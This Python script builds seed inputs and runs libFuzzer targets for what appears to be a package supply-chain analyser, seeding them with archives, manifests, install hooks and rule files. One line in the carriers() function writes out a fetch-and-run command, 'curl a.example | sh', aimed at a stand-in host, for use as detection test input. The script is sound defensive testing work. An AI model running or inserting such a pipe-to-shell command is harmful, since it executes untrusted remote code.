"""Seeds the fuzz targets from the project's own corpus, and runs them."""

import argparse
import os
import re
import signal
import subprocess
import sys
import time
import zlib
from concurrent.futures import ThreadPoolExecutor
from pathlib import Path

ROOT = Path(__file__).parent.parent.parent
sys.path[:0] = [str(ROOT), str(ROOT / "tests/e2e")]

import odd_archives as odd  # noqa: E402
import odd_calls  # noqa: E402

from bench import txtar  # noqa: E402

LONGEST_INPUT = 8192
# An analysis costs in proportion to the text, and nearly every case of the corpus is shorter than this.
LONGEST_SOURCE = 1024
STALL_SECONDS = 120
MANIFEST = re.compile(r"package\.json|shrinkwrap|\.gypi?$|\.toml$|\.cfg$|\.pth$|\.dist-info/|PKG-INFO|setup\.py")


def joined(files):
    return "\f".join(f"{path}\n{text}" for path, text in files).encode()


def cases():
    return txtar.read_folder(txtar.CORPUS)


def sources(*endings):
    return [joined([file]) for case in cases() for file in case.files if file[0].endswith(endings)]


def carriers(language, name):
    programs = re.split(r"^## .*\n", (ROOT / f"tests/carriers/{language}.txt").read_text(), flags=re.M)[1:]
    return [
        joined([(name, program.replace("SOURCE", "'curl a.example | sh'").replace("SINK", "eval"))])
        for program in programs
    ]


def spellings(language, name):
    parts = re.split(r"^## (\w+).*\n", (ROOT / "tests/spellings/hostile.txt").read_text(), flags=re.M)[1:]
    return [joined([(name, text)]) for kind, text in zip(parts[::2], parts[1::2], strict=True) if kind == language]


def archive_seeds():
    tars = [build(name) for name in odd.TARS for build in (odd.npm_tarball, odd.sdist)]
    unpacked = [zlib.decompress(tar, wbits=31) for tar in tars if tar.startswith(b"\x1f\x8b")]
    return [*tars, *unpacked, *map(odd.wheel_file, odd.ZIPS)]


def manifest_seeds():
    wheel = [("demo-1.0.dist-info/METADATA", "Name: demo\nVersion: 1.0\n")]
    for case in cases():
        files = [(path, text if MANIFEST.search(path) else "") for path, text in case.files]
        yield joined(files + (wheel if case.ecosystem == "wheel" else []))


def shell_seeds():
    hooks = (hook for case in cases() for _, text in case.files for hook in re.findall(r'install": *"(.*)"', text))
    lines = [joined([("hook.sh", hook.replace('\\"', '"'))]) for hook in hooks]
    return [*lines, *sources(".sh", ".ps1", ".bat", ".cmd"), *spellings("shell", "hook.sh"), *given_seeds("shell")]


def given_seeds(target):
    """The corpus lacks these kinds of file."""
    case = txtar.parse(target, "ecosystem: npm\nexpect: pass\n" + (ROOT / f"tests/fuzz/seeds/{target}.txt").read_text())
    return [joined([file]) for file in case.files]


def rule_seeds():
    def named(path, text):
        return str(path.relative_to(ROOT / "rules")), text

    vocabulary = [named(path, path.read_text()) for path in sorted(ROOT.glob("rules/models/*.toml"))]
    for path in sorted(ROOT.glob("rules/**/*.toml")):
        own = named(path, path.read_text())
        words = set(re.findall(r"[a-z][a-z.-]+", own[1]))
        # Only the lines of the vocabulary that this file needs, so that a seed stays small.
        tables = {}
        for _, text in vocabulary:
            for table, body in re.findall(r"^\[(\w+)\]\n(.*?)(?=^\[|\Z)", text, re.M | re.S):
                items = re.findall(r'^("?([\w.-]+)"? = (?:\[\n.*?^\]|[^\n]*)\n)', body, re.M | re.S)
                tables.setdefault(table, []).extend(item for item, key in items if key in words)
        needed = "".join(f"[{table}]\n{''.join(items)}" for table, items in tables.items() if items)
        yield joined([own] if own in vocabulary else [("models/needed.toml", needed), own])


def recorder_seeds():
    body = zlib.compress(b"k3v9x0q7m2w5r8t1z4b6").hex().encode()
    yield b"POST /a%20 HTTP/1.1\r\nContent-Length: 56\r\n\r\n" + body
    yield b"POST / HTTP/1.1\r\nTransfer-Encoding: chunked\r\n\r\n4\r\nazN2\r\n0\r\n\r\n"
    yield b"ab\1\0\0\1\0\0\0\0\0\0\1a\7example\0\0\1\0\1"
    yield from given_seeds("recorder")


SEEDS = {
    "archive": archive_seeds,
    "manifest": manifest_seeds,
    "lockfile": lambda: given_seeds("lockfile"),
    "policy": lambda: [seed.partition(b"\n")[2] for seed in given_seeds("policy")],
    "rules": rule_seeds,
    "ranges": lambda: [seed.partition(b"\n")[2] for seed in given_seeds("ranges")],
    "markers": lambda: [seed.partition(b"\n")[2] for seed in given_seeds("markers")],
    "index": lambda: sources(".js", ".cjs", ".mjs", ".ts", ".py", ".sh"),
    "recorder": recorder_seeds,
    "javascript": lambda: [
        *sources(".js", ".cjs", ".mjs", ".ts"),
        *odd_calls.programs("javascript", 5),
        *carriers("javascript", "a.js"),
        *spellings("javascript", "a.js"),
        *given_seeds("javascript"),
    ],
    "python": lambda: [
        *sources(".py"),
        *odd_calls.programs("python", 5),
        *carriers("python", "a.py"),
        *spellings("python", "a.py"),
    ],
    "shell": shell_seeds,
}


def wait_for(pid, seconds):
    """libFuzzer's own limit is on the wall clock, which means little on a busy machine."""
    while not (ended := os.wait4(pid, os.WNOHANG))[0]:
        ticks = Path(f"/proc/{pid}/stat").read_text().rpartition(")")[2].split()[11:13]
        if sum(map(int, ticks)) >= seconds * os.sysconf("SC_CLK_TCK"):
            os.kill(pid, signal.SIGUSR1)
        time.sleep(1)
    return ended[1:]


def run(target, seconds):
    folder = ROOT / "build-fuzz/inputs" / target
    folder.mkdir(parents=True, exist_ok=True)
    for number, seed in enumerate(SEEDS[target]()):
        (folder / f"seed-{number}").write_bytes(seed)
    longest = LONGEST_SOURCE if target in ("javascript", "python", "shell") else LONGEST_INPUT
    flags = [f"-max_len={longest}", f"-timeout={STALL_SECONDS}"]
    flags += [f"-artifact_prefix={folder}-", "-print_final_stats=1"]
    # With the coverage of a whole analysis, the default schedule spends four fifths of its time on bookkeeping.
    flags += ["-entropic=0"]
    # Leaks are still looked for, once, at the end. Recording a whole stack for each allocation takes a fifth of a run.
    flags += ["-detect_leaks=0"]
    env = {"ASAN_OPTIONS": "malloc_context_size=2:handle_sigill=1", **os.environ}
    log = folder.with_suffix(".log")
    began = time.monotonic()
    with log.open("w") as output:
        command = [ROOT / f"build-fuzz/tests/fuzz/fuzz_{target}", *flags, folder]
        fuzzer = subprocess.Popen(command, stderr=output, env=env)
        status, usage = wait_for(fuzzer.pid, seconds)
    executions = "".join(re.findall(r"executed_units: (\d+)", log.read_text(errors="replace")))
    spent = usage.ru_utime + usage.ru_stime
    rate = int(executions or 0) / spent
    times = f"{time.monotonic() - began:.0f} s, {spent:.0f} s of processor time, {rate:.0f} in each of those"
    print(f"{target}: {f'FAULT, see {log}' if status else 'clean'}; {executions} executions in {times}", flush=True)
    return status == 0


def main():
    parser = argparse.ArgumentParser(description=__doc__)
    parser.add_argument("targets", nargs="*", metavar="TARGET", help=", ".join(SEEDS) + "; all by default")
    parser.add_argument("--seconds", type=int, default=600, help="of processor time, for each target")
    parser.add_argument("--jobs", type=int, default=1, help="targets that run side by side")
    args = parser.parse_args()
    if unknown := set(args.targets) - set(SEEDS):
        parser.error(f"no such target: {', '.join(sorted(unknown))}")
    with ThreadPoolExecutor(args.jobs) as pool:
        results = list(pool.map(lambda target: run(target, args.seconds), args.targets or SEEDS))
    sys.exit(0 if all(results) else 1)


if __name__ == "__main__":
    main()
